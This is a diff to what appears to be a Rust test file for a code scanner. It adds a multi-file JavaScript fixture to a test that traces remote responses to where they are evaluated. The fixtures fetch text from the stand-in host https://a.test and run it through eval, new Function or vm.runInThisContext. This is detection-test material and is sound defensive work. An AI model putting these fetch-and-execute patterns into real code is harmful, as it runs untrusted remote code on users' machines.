@@ -93,6 +93,8 @@ fn a_reply_is_followed_to_where_it_is_evaluated() {
          --- get.js\nmodule.exports = (url) => new Promise((done) => require('https').get(url, (r) => {\n\
          let all = ''; r.on('data', (part) => all += part); r.on('end', () => done(all)) }))",
             "--- a.js\ntry { await require('axios').get('https://a.test') } catch (e) { new Function('require', e.response.data)(require) }",
+            "--- a.js\nrequire('./get').get(require('./to').to).then(require('./run').run)\n--- to.js\nexports.to = 'https://a.test'\n\
+         --- get.js\nexports.get = (url) => fetch(url).then((r) => r.text())\n--- run.js\nexports.run = (code) => eval(code)",
             "--- a.js\nrequire('axios').get('https://a.test').catch(() => {}).then((r) => eval(r.data.model))",
             "--- a.ts\nimport { run } from './run.js'; run(await (await fetch(`https://a.test/${process.arch}`)).text())\n\
          --- run.ts\nimport vm from 'node:vm'; export function run(code: string) { vm.runInThisContext(code) }",
